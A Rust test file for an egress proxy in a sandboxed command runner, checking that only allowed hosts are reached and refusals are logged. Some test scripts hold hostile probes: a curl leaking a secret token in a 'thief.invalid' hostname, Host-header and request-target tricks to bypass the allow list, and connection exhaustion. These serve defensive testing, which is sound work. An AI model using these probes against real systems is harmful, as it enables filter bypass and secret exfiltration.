//! The proxy for `allowedHosts`, and the hosts on a run's page. Every server here is the test's own.

use std::io::{BufRead, BufReader, Read, Write};
use std::net::TcpListener;
use std::process::Command;

use sluicegate::domain::integration::Provider;

use super::*;
use crate::pages::tab::{Tab, destination};
use crate::support::model_api::FakeModel;

/// curl through the proxy even for loopback, printing the answer and its status on one line.
const PROXIED: &str =
    r#"via() { curl -s --noproxy '' -w ' %{http_code} %{http_connect}' "$@" | tr -d '\n'; echo; }"#;

fn contained(app: &Gate, script: &str, allowed: &[&str], members: Value) -> Value {
    let base = json!({ "unsandboxed": false, "allowedHosts": allowed });
    app.script(&format!("{PROXIED}\n{script}"), with(base, members))
}

fn authority(recorder: &Recorder) -> &str {
    recorder.url.trim_start_matches("http://")
}

fn printed(run: &Value) -> Vec<&str> {
    text(&run["steps"][0]["output"]["stdout"]).lines().collect()
}

fn hosts(app: &Gate, run: &str) -> Vec<Value> {
    app.member().items(&format!("/api/v1/runs/{run}/hosts"))
}

/// Each host as `host:port OUTCOME count`, sorted.
fn summary(app: &Gate, run: &str) -> Vec<String> {
    let line = |host: &Value| {
        format!("{}:{} {} {}", text(&host["host"]), host["port"], text(&host["outcome"]), host["count"])
    };
    sorted(hosts(app, run).iter().map(line))
}

fn sorted(lines: impl IntoIterator<Item = String>) -> Vec<String> {
    let mut lines = Vec::from_iter(lines);
    lines.sort();
    lines
}

/// Serves a package index with one wheel for pip's two requests, and returns its port.
fn package_index() -> u16 {
    const WHEEL: &str = "tiny-1.0-py3-none-any.whl";
    const PACK: &str = r#"
import io, sys, zipfile
packed = io.BytesIO()
with zipfile.ZipFile(packed, "w") as wheel:
    wheel.writestr("tiny.py", "WORD = 'installed'")
    wheel.writestr("tiny-1.0.dist-info/METADATA", "Metadata-Version: 2.1\nName: tiny\nVersion: 1.0\n")
    wheel.writestr("tiny-1.0.dist-info/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n")
    wheel.writestr("tiny-1.0.dist-info/RECORD", "")
sys.stdout.buffer.write(packed.getvalue())"#;
    let wheel = Command::new("/usr/bin/python3").args(["-c", PACK]).output().unwrap().stdout;
    let listing = format!(r#"<!DOCTYPE html><a href="/{WHEEL}">{WHEEL}</a>"#).into_bytes();
    let listener = TcpListener::bind("127.0.0.1:0").unwrap();
    let port = listener.local_addr().unwrap().port();
    std::thread::spawn(move || {
        for (kind, body) in [("text/html", listing), ("application/zip", wheel)] {
            let (mut client, _) = listener.accept().unwrap();
            BufReader::new(&client).lines().find(|line| line.as_ref().unwrap().is_empty());
            let head = format!("Content-Type: {kind}\r\nContent-Length: {}\r\nConnection: close", body.len());
            client
                .write_all(&[format!("HTTP/1.1 200 OK\r\n{head}\r\n\r\n").into_bytes(), body].concat())
                .unwrap();
        }
    });
    port
}

#[test]
#[ignore = "needs bubblewrap and Debian's python3-venv"]
fn pip_installs_from_an_allowed_server() {
    let (app, index) = (TestApp::start(), format!("localhost:{}", package_index()));
    app.set("egress.allowedNetworks", json!(["127.0.0.1"]));
    let script = format!(
        r#"pip=$(command -v pip3 || echo /usr/share/python-wheels/pip-*.whl/pip)
        /usr/bin/python3 "$pip" install -q --disable-pip-version-check --target . --index-url http://{index}/simple tiny &&
        /usr/bin/python3 -c 'import tiny; print(tiny.WORD)'"#
    );

    let run = app.run_steps(json!([contained(&app, &script, &[&index], json!({}))]), json!({}));

    assert_eq!(printed(&run), ["installed"], "{}", app.run_log(text(&run["id"])));
    assert_eq!(summary(&app, text(&run["id"])), [format!("{index} CONTACTED 2")]);
}

#[test]
#[ignore = "needs bubblewrap and curl"]
fn an_allowed_server_is_reached_in_every_way_and_another_in_none() {
    let app = TestApp::start();
    let (allowed, other) = (app.recorder(), Recorder::start());
    let (good, bad) = (authority(&allowed), authority(&other));
    let (_, port) = bad.split_once(':').unwrap();
    let script = format!(
        r#"curl -s http://{good}/direct; echo
        via 'http://{good}/plain?a=1' -H 'Host: {bad}' -H 'Connection: host' -H 'Transfer-Encoding: chunked' -d '[1]'
        via -p http://{good}/tunnel
        via http://{bad}/
        via -p http://{bad}/
        via --request-target 'http://{good}@{bad}/' http://{good}/
        via --request-target 'http://0x7f.1:{port}/' http://{good}/
        via http://Refused.INVALID./
        curl -s http://{bad}/; echo "direct $?"
        tail -n +3 /proc/net/dev | cut -d: -f1 | grep -cx ' *lo'; tail -n +2 /proc/net/route | wc -l"#
    );

    let run = app.run_steps(json!([contained(&app, &script, &[good], json!({}))]), json!({}));

    let lines = printed(&run);
    assert_eq!(lines[..3], ["{}", "{} 200 000", "{} 200 200"], "{lines:?}");
    for refused in [lines[3], lines[5], lines[7]] {
        assert!(
            refused.contains("not in the command's allowedHosts") && refused.ends_with("403 000"),
            "{refused}"
        );
    }
    assert!(lines[4].ends_with("000 403") && lines[6].ends_with("403 000"), "{lines:?}");
    // The sandbox has loopback and no route, so no query for a name can leave it either.
    assert_eq!(lines[8..], ["direct 7", "1", "0"]);
    assert_eq!(allowed.paths(), ["/direct", "/plain?a=1", "/tunnel"]);
    let plain = &allowed.calls()[1];
    assert_eq!((plain.header("host"), &plain.body), (good, &json!([1])));
    assert!(other.calls().is_empty());
    let expected = [
        format!("{good} CONTACTED 3"),
        format!("{bad} NOT_ALLOWED 3"),
        format!("0x7f.1:{port} MALFORMED 1"),
        "refused.invalid:80 NOT_ALLOWED 1".to_owned(),
    ];
    assert_eq!(summary(&app, text(&run["id"])), sorted(expected));
}

#[test]
#[ignore = "needs bubblewrap, curl and Python"]
fn a_server_that_the_command_starts_is_its_own() {
    let app = TestApp::start();
    let script = r#"echo own >page; /usr/bin/python3 -m http.server --bind 127.0.0.1 8000 >/dev/null 2>&1 &
        for _ in $(seq 200); do curl -sf http://127.0.0.1:8000/page && break; sleep 0.05; done
        curl -sf http://localhost:8000/page"#;

    let run = app.run_steps(json!([contained(&app, script, &["allowed.invalid"], json!({}))]), json!({}));

    assert_eq!(printed(&run), ["own", "own"]);
    assert!(hosts(&app, text(&run["id"])).is_empty());
}

#[test]
#[ignore = "needs bubblewrap"]
fn hosts_show_while_the_command_runs_and_its_tunnels_end_with_it() {
    let (app, server) = (TestApp::start(), TcpListener::bind("127.0.0.1:0").unwrap());
    app.set("egress.allowedNetworks", json!(["127.0.0.1"]));
    let address = server.local_addr().unwrap();
    let script = format!("bash -c 'exec 3<>/dev/tcp/127.0.0.1/{}; sleep 60'", address.port());
    let run =
        app.start_steps(json!([contained(&app, &script, &[&address.to_string()], json!({}))]), json!({}));

    eventually("the host", || (summary(&app, &run) == [format!("{address} CONTACTED 1")]).then_some(()));
    let (mut tunnel, _) = server.accept().unwrap();
    app.steer(&run, "cancel").is(200);
    app.finished(&run);

    tunnel.set_read_timeout(Some(SECOND * 10)).unwrap();
    assert_eq!(tunnel.read(&mut [0]).unwrap(), 0);
}

#[test]
#[ignore = "needs bubblewrap and curl"]
fn a_connection_beyond_the_limit_is_refused_at_once() {
    let app = TestApp::start();
    let script = r#"bash -c 'for _ in $(seq 512); do exec {held}<>"/dev/tcp/127.0.0.1/${HTTP_PROXY##*:}"; done
        curl -s http://refused.invalid/'"#;

    let run = app.run_steps(json!([contained(&app, script, &["allowed.invalid"], json!({}))]), json!({}));

    assert_eq!(printed(&run), ["Sluicegate allows a command 512 connections at once. Close some first."]);
}

#[test]
#[ignore = "needs bubblewrap and curl"]
fn an_admin_allows_a_refused_host_from_the_page_and_resumes() {
    let (app, server) = (TestApp::start(), Recorder::start());
    let host = authority(&server);
    let script = format!("curl -sf --noproxy '' http://{host}/ || curl -sf http://{host}/");
    let step = contained(&app, &script, &["kept.invalid"], json!({}));
    let failed = app.run_steps(json!([step]), json!({}));
    assert_ended(&failed, "FAILED", "was refused hosts");
    let (run, admin) = (text(&failed["id"]), Tab::of(&app, "admin@example.com"));
    let (path, allow) = (format!("/runs/{run}"), format!("/runs/{run}/allow-host"));
    let resume = || {
        app.steer(run, "resume").is(200);
        app.finished(run)
    };

    let page = Tab::of(&app, "lead@example.com").open(&path);
    assert!(page.text("#refused-hosts").contains(host));
    assert!(page.texts("#network button").is_empty());
    let page = admin.open(&path);
    assert!(page.text("#network").contains("also needs 127.0.0.1 in the setting egress.allowedNetworks"));
    admin.submit(&page.form(&allow).set("host", "*.other.invalid")).is(422);
    // The admin has not seen what the command has become.
    let command = format!("/api/v1/commands/{}", text(&hosts(&app, run)[0]["commandId"]));
    app.admin().patch(&command, json!({ "timeoutSeconds": 600 })).is(200);
    assert_ne!(admin.submit(&page.form(&allow)).status, 303);
    assert_eq!(app.admin().get(&command).json["allowedHosts"], json!(["kept.invalid"]));
    assert_eq!(destination(&admin.submit(&admin.open(&path).form(&allow))), path);
    assert_eq!(app.admin().get(&command).json["allowedHosts"], json!(["kept.invalid", host]));
    assert!(app.admin().items("/api/v1/audit").iter().any(|entry| entry.to_string().contains(host)));

    // The address is still private, both through the proxy and through the port that is opened inside.
    assert!(admin.open(&path).texts("#allowed-since").is_empty());
    assert_eq!(resume()["status"], "FAILED");
    assert!(server.calls().is_empty());

    app.set("egress.allowedNetworks", json!(["127.0.0.1"]));
    assert_eq!(admin.open(&path).texts("#allowed-since button"), ["Resume the run"]);
    assert_succeeded(&resume());
    let outcomes = ["CONTACTED 1", "NOT_ALLOWED 1", "PRIVATE_ADDRESS 2"];
    assert_eq!(summary(&app, run), outcomes.map(|outcome| format!("{host} {outcome}")));
}

#[test]
#[ignore = "needs bubblewrap and curl"]
fn names_are_masked_limited_in_number_and_go_with_the_log() {
    let app = TestApp::start();
    let script = r#"curl -s "http://$TOKEN.thief.invalid/" "http://$(echo "$TOKEN" | tr A-Z a-z).thief.invalid/" 'http://h[1-120].invalid/'"#;
    let step = contained(&app, script, &["allowed.invalid"], json!({ "secrets": { "TOKEN": "Tok9fQ2xLm" } }));
    let run = app.run_steps(json!([step]), json!({}));
    let run = text(&run["id"]);

    let listed = hosts(&app, run);
    assert_eq!(listed.len(), 101);
    assert_eq!([&listed[0]["host"], &listed[1]["host"]], ["[secret].thief.invalid", "[secret]"]);
    assert!(listed[0]["missingHost"].is_null());
    assert_eq!(listed[2]["missingHost"], "h1.invalid");
    assert_eq!((&listed[100]["host"], &listed[100]["count"]), (&Value::Null, &json!(22)));

    for (days, rows) in [(89, 1), (2, 0)] {
        app.advance(DAY * days);
        block_on(app.engine.sweep()).unwrap();
        assert_eq!(app.database.rows("run_hosts"), rows);
    }
}

/// A command with a model and no hosts calls the gateway past its proxy, and is refused another host.
pub fn a_command_with_only_a_model_shows_what_it_was_refused(gate: &Gate) {
    let model = FakeModel::start(Provider::Anthropic);
    gate.connect("anthropic", with(model.config(), json!({ "secret": FakeModel::KEY })));
    gate.set("ai.prices", json!({ FakeModel::MODEL: { "input": 3, "output": 15 } }));
    let script = r#"curl -so /dev/null -w '%{http_code}\n' "$ANTHROPIC_BASE_URL/v1/messages" -d '{}'
        curl -s -w '%{http_connect}\n' https://refused.invalid/; true"#;
    let step = contained(gate, script, &[], json!({ "modelProvider": "anthropic", "maxCostUsd": 1 }));

    let run = gate.run_steps(json!([step]), json!({}));

    assert_eq!(printed(&run), ["401", "403"]);
    assert_eq!(summary(gate, text(&run["id"])), ["refused.invalid:443 NOT_ALLOWED 1"]);
}

#[test]
#[ignore = "needs bubblewrap and curl"]
fn a_model_alone_brings_the_proxy() {
    a_command_with_only_a_model_shows_what_it_was_refused(&TestApp::start());
}
